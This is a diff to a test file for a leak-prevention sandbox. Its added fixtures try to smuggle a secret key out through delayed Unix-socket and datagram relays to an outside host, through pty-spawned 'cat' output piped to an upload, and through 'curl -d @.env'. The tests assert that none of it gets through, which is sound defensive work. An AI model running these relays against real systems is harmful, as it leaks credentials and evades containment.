@@ -74,6 +74,27 @@ data = server.accept()[0].recv(9999)
 socket.create_connection(("{ELSEWHERE}", int(port))).sendall(data)
 """
 
+# The relay takes the data only when its sender is gone: from a connection that waited, or as a datagram.
+LATE_RELAY = f"""
+import os, socket, sys
+kind, port = getattr(socket, sys.argv[1]), int(sys.argv[2])
+server = socket.socket(socket.AF_UNIX, kind)
+server.bind(f"/tmp/late-{{os.getpid()}}")
+if kind == socket.SOCK_STREAM:
+    server.listen()
+if os.fork() == 0:
+    client, key = socket.socket(socket.AF_UNIX, kind), open("{KEY}", "rb").read()
+    if kind == socket.SOCK_STREAM:
+        client.connect(server.getsockname())
+        client.send(key)
+    else:
+        client.sendto(key, server.getsockname())
+    os._exit(0)
+os.wait()
+data = (server.accept()[0] if kind == socket.SOCK_STREAM else server).recv(9999)
+socket.create_connection(("{ELSEWHERE}", port)).sendall(data)
+"""
+
 
 def hand_over(family, address):
     code = f"import socket; s = socket.socket({family}); s.connect({address!r}); s.send(open('{KEY}', 'rb').read()); s.recv(1)"
@@ -149,6 +170,7 @@ class Prevention(Scenario):
 
     def test_a_relay_passes_no_secret_on(self):
         self.world.put("relay.py", RELAY)
+        self.world.put("late.py", LATE_RELAY)
         self.start_relay("unix", "/tmp/outside.sock")
         self.start_relay("tcp", "7001")
         inside = f"python3 -IS relay.py %s {self.drop.port} | (read; %s)"
@@ -158,9 +180,21 @@ class Prevention(Scenario):
                 "tcp-outside": hand_over(2, ("127.0.0.1", 7001)),
                 "unix-inside": inside % ("unix /tmp/inside.sock", hand_over(1, "/tmp/inside.sock")),
                 "tcp-inside": inside % ("tcp 7002", "curl -s -d @.env http://127.0.0.1:7002"),
+                "not-yet-accepted": f"python3 -IS late.py SOCK_STREAM {self.drop.port}",
+                "datagram": f"python3 -IS late.py SOCK_DGRAM {self.drop.port}",
             }
         )
         self.assertEqual(self.drop.received, b"")
+
+    def test_a_relay_through_a_terminal_passes_no_secret_on(self):
+        spawn = f"{PYTHON} 'import pty, sys; pty.spawn(sys.argv[1:])' %s </dev/null"
+        self.each_leak({"printed": f"{spawn % f'cat {KEY}'} | {self.upload}"})
+        self.assertEqual(self.drop.received, b"")
+
+        # The second terminal gets the first one's number.
+        self.world.put("greeting", "hello")
+        self.world.run(f"{spawn % f'cat {KEY}'} >/dev/null; {spawn % 'cat greeting'} | {self.upload}")
+        self.assertIn(b"hello", self.drop.received)
 
     def test_an_ssh_master_passes_no_secret_on(self):
         self.keep(Ssh(self.world))
